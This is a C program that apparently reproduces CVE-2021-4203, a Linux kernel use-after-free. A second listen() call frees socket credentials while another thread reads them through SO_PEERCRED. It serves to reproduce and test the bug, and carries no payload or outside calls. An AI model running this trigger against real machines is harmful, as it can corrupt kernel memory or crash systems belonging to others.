// SPDX-License-Identifier: GPL-2.0-or-later
// CVE-2021-4203. A second listen() drops the credentials that SO_PEERCRED is reading. They are
// freed after a grace period, which the reader does not hold up.
#define _GNU_SOURCE
#include <err.h>
#include <pthread.h>
#include <sys/prctl.h>
#include <sys/socket.h>

static int fd;

static void *reader(void *unused)
{
	struct ucred peer;
	socklen_t size = sizeof(peer);

	if (getsockopt(fd, SOL_SOCKET, SO_PEERCRED, &peer, &size))
		err(2, "getsockopt");
	return NULL;
}

int main(void)
{
	pthread_t thread;

	fd = socket(AF_UNIX, SOCK_STREAM, 0);
	if (fd < 0 || bind(fd, &(struct sockaddr){ AF_UNIX }, sizeof(sa_family_t)))
		err(2, "socket");
	// Each prctl() makes new credentials, so the socket is the last to hold the first ones.
	if (prctl(PR_SET_KEEPCAPS, 1) || listen(fd, 1) || prctl(PR_SET_KEEPCAPS, 0))
		err(2, "listen");
	if (pthread_create(&thread, NULL, reader, NULL))
		errx(2, "pthread_create");
	if (listen(fd, 1))
		err(2, "listen");
	pthread_join(thread, NULL);
	return 0;
}
